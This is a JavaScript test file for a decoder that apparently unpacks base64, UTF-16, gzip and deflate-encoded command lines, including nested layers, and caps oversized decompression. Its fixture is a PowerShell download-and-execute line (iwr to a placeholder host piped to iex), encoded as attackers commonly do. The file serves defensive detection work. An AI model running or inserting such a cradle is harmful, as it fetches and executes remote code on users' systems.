import { deflateRawSync, gzipSync } from 'node:zlib';
import { expect, test } from 'vitest';
import { decodeBase64 } from './decode-base64';

const SCRIPT = "iwr 'http://pay.example/ü.ps1' | iex";
const wide = (text) => Buffer.from(text, 'utf16le').toString('base64');
const told = (value) => decodeBase64(value).map(({ steps, text }) => [steps.join(' '), text]);

test.each([
  [`powershell -enc ${wide(SCRIPT)}`, 'Base64 UTF-16', SCRIPT],
  [`pwsh /E "${wide('ls')}"`, 'Base64 UTF-16', 'ls'],
  [`echo ${Buffer.from(SCRIPT).toString('base64')} | base64 -d`, 'Base64', SCRIPT],
  [`FromBase64String('${gzipSync(SCRIPT).toString('base64')}')`, 'Base64 gzip', SCRIPT],
  [`FromBase64String('${deflateRawSync(SCRIPT).toString('base64')}')`, 'Base64 Deflate', SCRIPT],
  [`powershell -enc ${wide(SCRIPT).slice(0, 17)}`, 'Base64 UTF-16', "iwr 'h"],
])('%s', (value, steps, text) => expect(told(value)).toEqual([[steps, text]]));

test('layers are undone in turn', () => {
  const inner = `powershell -e ${wide(SCRIPT)}`;
  expect(told(`powershell -ec ${wide(inner)}`)).toEqual([
    ['Base64 UTF-16', inner],
    ['Base64 UTF-16 Base64 UTF-16', SCRIPT],
  ]);
});

test('a small text that unpacks without end is cut, and says so', () => {
  const [{ text, cut }] = decodeBase64(gzipSync('a '.repeat(5e6)).toString('base64'));
  expect([text.length, cut]).toEqual([256 * 1024, true]);
});

test.each([
  'powershell -ExecutionPolicy Bypass -Encoding UTF8 -ep Unrestricted',
  'SHA256=9F86D081884C7D659A2FEAA0C55AD015A3BF4F1B2B0B822CD15D6C15B0F00A08',
  '/usr/local/share/applications/MicrosoftEdgeUpdateTaskMachineUA',
])('%s hides nothing', (value) => expect(told(value)).toEqual([]));
